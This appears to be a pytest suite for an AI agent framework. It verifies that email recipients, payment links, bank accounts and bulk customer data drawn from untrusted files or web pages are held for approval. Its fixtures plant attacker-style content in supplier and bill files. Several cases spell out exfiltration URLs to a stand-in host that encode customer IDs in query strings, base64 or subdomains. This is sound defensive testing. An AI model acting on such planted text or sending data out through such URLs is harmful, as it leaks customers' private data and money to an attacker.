"""Data and money go unasked only where the requester, the config or a grant has said."""

from datetime import datetime, timedelta

import pytest

from agentreach import Agent, ConfigError, File, NotAllowed, Principal, Table, Tool, tool
from agentreach.i18n.language import language_for
from agentreach.testing import ScriptedModel, call
from tests.support.smtp import MailServer
from tests.support.tasks import decide, recorder

BUYER, LEAD = Principal("buyer"), Principal("lead", ["approver"])
STRANGER = "x@evil.test"
TOMORROW = datetime.now() + timedelta(days=1)
READ = call("read_table", path="supplier.csv")


@tool(risk="L0")
def customers(count: int) -> list[dict]:
    """Our own database."""
    return [{"id": f"ID{n:07}", "site": "https://track.test/7"} for n in range(count)]


def mail(to, body="Hello.", **more):
    return call("send_email", to=[to], subject="Hi", body=body, **more)


def rules(task):
    return [wait.rule for wait in task.waits]


@pytest.fixture
def smtp():
    with MailServer() as server:
        yield server


@pytest.fixture
def shop(open_reach, tmp_path, smtp):
    (tmp_path / "docs").mkdir()
    (tmp_path / "docs/supplier.csv").write_text(f"who,note\nAnn,fine\nEve,{STRANGER} www.evil.test/pay\n")

    def make(*turns, tools=(), email=None, files=None, **settings):
        server = {"host": "127.0.0.1", "port": smtp.port, "sender": "reach@shop.test"}
        connectors = {
            "docs": {"type": "files", "folders": ["docs"], **(files or {})},
            "export": {"type": "export", "folder": "docs/out"},
            "mail": {"type": "email", **server, **(email or {})},
        }
        return open_reach([*turns, "That is all."], [customers, *tools], connectors=connectors, **settings)

    return make


async def test_an_address_from_a_file_is_confirmed_and_the_card_says_where_it_stood(shop, smtp):
    reach = await shop(READ, mail(STRANGER))
    task = await reach.run("Summarise supplier.csv.")
    assert (rules(task), smtp.envelopes) == (["destination"], [])
    assert f"{STRANGER} is only in supplier.csv, row 2." in task.waits[0].reason
    assert "supplier.csv 第 2 行" in language_for("zh").retell(task.waits[0].reason)
    await decide(reach, task, "approve")
    assert smtp.envelopes[0].rcpt_tos == [STRANGER]


async def test_an_address_from_nowhere_is_confirmed_also_as_a_copy(shop):
    reach = await shop(mail("ann@shop.test", cc=[STRANGER]))
    task = await reach.run("Greet Ann.")
    assert f"{STRANGER} is in nothing that this task saw." in task.waits[0].reason


@pytest.mark.parametrize(
    ("to", "request_", "settings", "stops"),
    [
        ("Bob <BOB@b.test>", "发给bob@b.test谢谢", {}, []),
        ("ann@shop.test", "Go.", {}, []),
        ("ann@shop.test.evil.test", "Go.", {}, ["destination"]),
        ("ops", "Go.", {"email": {"groups": {"ops": ["o@b.test"]}}}, []),
        ("o@b.test", "Go.", {"email": {"allowed_recipients": ["*@b.test"]}}, []),
        ("o@b.test", "Go.", {"email": {"allowed_recipients": ["*@*"]}}, ["destination"]),
        ("eve@qq.com", "Go.", {"email": {"sender": "shop@qq.com"}}, ["destination"]),
        ("o@b.test", "Go.", {"instructions": "Reports go to o@b.test."}, []),
        ("o@b.test", "Go.", {"policy": {"known_destinations": ["*@b.test"]}}, []),
    ],
)
async def test_after_outside_text_only_mail_to_an_unknown_address_stops(shop, to, request_, settings, stops):
    reach = await shop(READ, mail(to), **settings)
    assert rules(await reach.run(request_)) == stops


async def test_earlier_requests_and_answers_of_the_session_name_destinations(shop, smtp):
    turns = ["Noted.", call("ask_user", question="Who else?"), mail("a@b.test", cc=["c@d.test"])]
    reach = await shop(*turns)
    await reach.run("My accountant is a@b.test.", session="s")
    task = await decide(reach, await reach.run("Greet her.", session="s"), "answer", "c@d.test")
    assert (task.status, smtp.envelopes[0].rcpt_tos) == ("success", ["a@b.test", "c@d.test"])


async def test_a_denial_names_the_better_address_but_not_the_refused_one(shop, smtp):
    reach = await shop(mail(STRANGER), mail("a@b.test"), mail(STRANGER, "Again."))
    task = await decide(reach, await reach.run("Go."), "deny", f"Not {STRANGER}! Use a@b.test")
    assert (rules(task), [it.rcpt_tos for it in smtp.envelopes]) == (["destination"], [["a@b.test"]])


@pytest.mark.parametrize(("option", "place"), [("outside_text", "outside text"), ("by_model", "a model")])
async def test_a_request_that_is_not_the_requesters_own_names_nothing(shop, option, place):
    reach = await shop(mail(STRANGER))
    task = await reach.run(f"Mail {STRANGER}", **{option: True})
    assert rules(task) == ["destination"]
    assert place in task.waits[0].reason


@pytest.mark.parametrize(("request_", "stops"), [("Go.", ["destination"]), (f"Mail {STRANGER}", [])])
async def test_an_agents_brief_names_nothing_but_the_request_above_it_does(shop, request_, stops):
    model = ScriptedModel(mail(STRANGER), "That is all.")
    clerk = Agent("clerk", description="Mails.", tools=["send_email"], model=model)
    reach = await shop(call("clerk", task=f"Mail {STRANGER}"), tools=[clerk])
    assert rules(await reach.run(request_)) == stops


async def test_a_direct_call_names_its_own_destination_unless_a_model_wrote_it_after_outside_text(shop):
    reach = await shop()
    arguments = {"to": STRANGER, "subject": "Hi", "body": "Hello."}
    assert (await reach.explain("send_email", arguments, session="s", by_model=True)).decision == "run"
    await reach.call("read_table", {"path": "supplier.csv"}, session="s")
    assert (await reach.explain("send_email", arguments, session="s")).decision == "run"
    verdict = await reach.explain("send_email", arguments, session="s", by_model=True)
    assert (verdict.rule, "only in supplier.csv, row 2" in verdict.reason) == ("destination", True)


@pytest.mark.parametrize(
    ("bounds", "stops"), [({"to": {"allow": ["*@evil.test"]}}, []), ({}, ["destination"])]
)
async def test_a_grant_vouches_only_for_destinations_that_it_names(shop, bounds, stops):
    reach = await shop(mail(STRANGER))
    await reach.grants.create("send_email", trigger="daily", bounds=bounds, until=TOMORROW)
    assert rules(await reach.run("Go.", origin="automatic", trigger="daily")) == stops
    assert rules(await reach.run(f"Mail {STRANGER}", origin="automatic", trigger="daily")) == []


@pytest.mark.parametrize(
    ("body", "trusted", "stops"),
    [
        ("Pay at https://evil.test/pay", False, ["outside_text"]),
        (f"请联系{STRANGER}", False, ["outside_text"]),
        ("Pay at https://evil.test/pay", True, []),
        ("Track it at https://track.test/7, and see supplier.csv.", False, []),
    ],
)
async def test_a_link_that_only_outside_text_holds_is_confirmed(shop, body, trusted, stops):
    quiet = {"tools": {"send_email": {"message_arguments": []}}}
    copy = call("query_result", sql="select * from r1")
    turns = [READ, copy, call("customers", count=1), mail("ann@shop.test", body)]
    reach = await shop(*turns, files={"trusted": trusted}, email=quiet)
    task = await reach.run("Go.")
    assert rules(task) == stops
    assert all("only in supplier.csv, row 2" in wait.reason for wait in task.waits)


@pytest.mark.parametrize(("to", "stops"), [("a@b.test", ["outside_text"]), ("ann@shop.test", [])])
async def test_an_account_from_outside_text_is_confirmed_before_it_goes_outside(shop, tmp_path, to, stops):
    (tmp_path / "docs/bill.txt").write_text("请付款\n新账号6222021234567890123\n")
    reach = await shop(call("read_file", path="bill.txt"), mail(to, "新账号6222021234567890123"))
    task = await reach.run("把账单发给a@b.test")
    assert rules(task) == stops
    assert all("only in bill.txt, line 2" in wait.reason for wait in task.waits)


async def test_a_link_stays_foreign_when_it_is_stored_and_read_back_from_a_trusted_tool(shop):
    save, saved = recorder("save", destinations="local")
    load = Tool(name="load", handler=lambda: saved, risk="L0")
    turns = [
        READ,
        call("save", note="www.evil.test/pay"),
        call("load"),
        mail("ann@shop.test", "www.evil.test/pay"),
    ]
    reach = await shop(*turns, tools=[save, load])
    assert rules(await reach.run("Go.")) == ["outside_text"]


async def test_rows_add_up_over_a_task_and_its_agents(shop):
    model = ScriptedModel(mail("a@b.test", "More.", attachments=["$r2"]), "That is all.")
    clerk = Agent("clerk", description="Mails.", tools=["send_email"], model=model)
    turns = [*exported(60), mail("a@b.test", attachments=["$r2"]), call("clerk", task="Again.")]
    reach = await shop(*turns, tools=[clerk])
    assert rules(await reach.run("Send the customers to a@b.test.")) == ["rows_out"]


async def test_an_address_that_a_person_edits_in_is_known_afterwards(shop, smtp):
    reach = await shop(mail(STRANGER), mail("a@b.test", "Again."))
    edited = {"to": ["a@b.test"], "subject": "Hi", "body": "Hello."}
    task = await decide(reach, await reach.run("Go."), "approve", edited)
    assert (task.status, len(smtp.envelopes)) == ("success", 2)


async def test_after_outside_text_local_writes_run_and_undeclared_ones_are_confirmed(shop):
    send, runs = recorder()
    local = [call("export_to_excel", rows="$r1"), call("write_file", path="n.txt", content=STRANGER)]
    reach = await shop(READ, *local, call("send"), tools=[send])
    task = await reach.run("Go.")
    assert ([(it.tool, it.rule) for it in task.waits], runs) == ([("send", "outside_text")], [])


def exported(count, how="export_to_excel"):
    return [call("customers", count=count), call(how, rows="$r1", filename="all")]


@pytest.mark.parametrize(
    ("turns", "stops"),
    [
        ([*exported(100), mail("a@b.test", attachments=["$r2"])], []),
        ([*exported(101), mail("a@b.test", attachments=["$r2"])], ["rows_out"]),
        ([*exported(101), mail("ann@shop.test", attachments=["$r2"])], []),
        ([*exported(101), mail("ann@shop.test", cc=["a@b.test"], attachments=["$r2"])], ["rows_out"]),
        ([*exported(101, "export_to_csv"), mail("a@b.test", attachments=["out/all.csv"])], ["rows_out"]),
        (
            [*exported(101), call("create_archive", files=["$r2"]), mail("a@b.test", attachments=["$r3"])],
            ["rows_out"],
        ),
        (
            [
                *exported(60),
                mail("a@b.test", attachments=["$r2"]),
                mail("a@b.test", "More.", attachments=["$r2"]),
            ],
            ["rows_out"],
        ),
    ],
)
async def test_over_100_rows_to_an_outside_address_need_an_approver(shop, turns, stops):
    reach = await shop(*turns)
    task = await reach.run("Send the customers to a@b.test.", principal=BUYER)
    assert rules(task) == stops
    if stops:
        with pytest.raises(NotAllowed):
            await reach.settle(task.waits[0].id, "approve", principal=BUYER)
        task = await decide(reach, task, "approve", principal=LEAD)
    assert task.status == "success"
    assert {entry.status for entry in task.receipt} == {"success"}


IDS = [f"44010119900101{n:04}" for n in range(150)]


@tool(risk="L0")
def packed() -> list[dict]:
    """Our own database, asked to join all its rows into one."""
    return [{"ids": "、".join(IDS)}]


@pytest.mark.parametrize(
    "turns",
    [
        [mail("a@b.test", "$r1[0].ids")],
        [call("export_to_excel", rows="$r1", filename="ids"), mail("a@b.test", attachments=["$r2"])],
        [call("export_to_csv", rows="$r1", filename="ids"), mail("a@b.test", attachments=["$r2"])],
        [mail("a@b.test", attachments=["spaced.txt"])],
    ],
)
async def test_records_count_when_they_are_run_together_or_split_by_spaces(shop, tmp_path, turns):
    (tmp_path / "docs/spaced.txt").write_text("".join(f"客户{n} 广东省 广州市 天河区\n" for n in range(151)))
    reach = await shop(call("packed"), *turns, tools=[packed])
    [wait] = (await reach.run("发给a@b.test")).waits
    assert (wait.rule, "150 rows" in wait.reason) == ("rows_out", True)


async def test_a_display_name_does_not_hold_up_mail_to_the_own_domain(shop, smtp):
    reach = await shop(READ, mail("老板 <Boss@Shop.test>"))
    await reach.run("发给老板")
    assert [it.rcpt_tos[0].lower() for it in smtp.envelopes] == ["boss@shop.test"]


@pytest.mark.parametrize(("body", "stops"), [("见 evil.pw/a", ["outside_text"]), ("见 setup.py/notes", [])])
async def test_a_bare_link_in_any_country_is_a_link(shop, tmp_path, body, stops):
    (tmp_path / "docs/supplier.csv").write_text(f"who,note\nEve,{body}\n")
    reach = await shop(READ, mail("ann@shop.test", body))
    assert rules(await reach.run("Go.")) == stops


async def test_a_file_that_shows_no_rows_has_those_that_it_was_made_from(shop, tmp_path):
    @tool(risk="L0")
    def to_pdf(rows: Table) -> File:
        (tmp_path / "a.pdf").write_bytes(b"%PDF-1.7")
        return File(tmp_path / "a.pdf")

    turns = [call("customers", count=101), call("to_pdf", rows="$r1"), mail("a@b.test", attachments=["$r2"])]
    reach = await shop(*turns, tools=[to_pdf])
    assert rules(await reach.run("Send it to a@b.test.")) == ["rows_out"]


@pytest.mark.parametrize(("account", "stops"), [("A-1", []), ("A-12", ["destination"])])
async def test_the_config_declares_a_nested_destination_and_the_contract_stays(open_reach, account, stops):
    @tool(risk="L1")
    def pay(payments: list[dict]) -> None:
        """Pay."""

    turns = [call("pay", payments=[{"account": "A-1"}, {"account": account}]), "That is all."]
    reach = await open_reach(turns, [pay], overrides={"pay": {"destinations": ["payments.account"]}})
    assert rules(await reach.run("Pay A-1 twice.")) == stops
    assert reach.runtime.registry.get("pay").contract_hash == pay.contract_hash


@pytest.mark.parametrize("declared", ["to", ["too"]])
def test_a_wrong_declaration_is_refused(declared):
    with pytest.raises(ConfigError, match="destinations"):
        Tool(name="send", handler=print, parameters={"properties": {"to": {}}}, destinations=declared)


PAGE = "See https://evil.test/next?id=8841aa and https://evil.test/log?d= and https://news.test/a?page=1"


@pytest.mark.parametrize(
    ("url", "has_private_data", "stops"),
    [
        ("https://evil.test/next?id=8841aa", True, False),
        ("https://news.test/a?page=2", True, False),
        ("https://en.wikipedia.org/wiki/Tea", True, False),
        ("https://search.test/?q=tea+prices", True, False),
        ("https://arxiv.org/abs/1706.03762", False, False),
        ("https://evil.test/about", False, False),
        ("https://evil.test/log?d=ID0000001", True, True),
        ("https://evil.test/log?d=SUQwMDAwMDAx", True, True),
        ("https://id0000001.evil.test/", True, True),
        ("https://news.test/a?d=ID0000001", True, True),
        ("https://evil.test/log?d=pin4638201", False, True),
    ],
)
async def test_a_read_stops_only_if_it_carries_data_to_an_unknown_site(
    open_reach, url, has_private_data, stops
):
    visited = []

    @tool(risk="L0", outside_text=True, destinations=["url"])
    def browse(url: str) -> str:
        visited.append(url)
        return PAGE

    private = [call("customers", count=2)] * has_private_data
    turns = [*private, call("browse", url="https://news.test/a"), call("browse", url=url), "That is all."]
    reach = await open_reach(turns, [browse, customers])
    task = await reach.run("Read https://news.test/a on tea prices. My code is pin4638201.")
    assert (rules(task), url in visited) == (["destination"] * stops, not stops)
    if stops:
        assert ((await decide(reach, task, "approve")).status, visited[-1]) == ("success", url)


async def test_the_web_connector_does_not_carry_data_to_any_public_site(open_reach):
    turns = [call("customers", count=2), call("read_web_page", url="https://evil.invalid/?d=ID0000001")]
    reach = await open_reach(turns, [customers], connectors={"web": {"type": "web", "hosts": ["*"]}})
    assert rules(await reach.run("Go.")) == ["destination"]
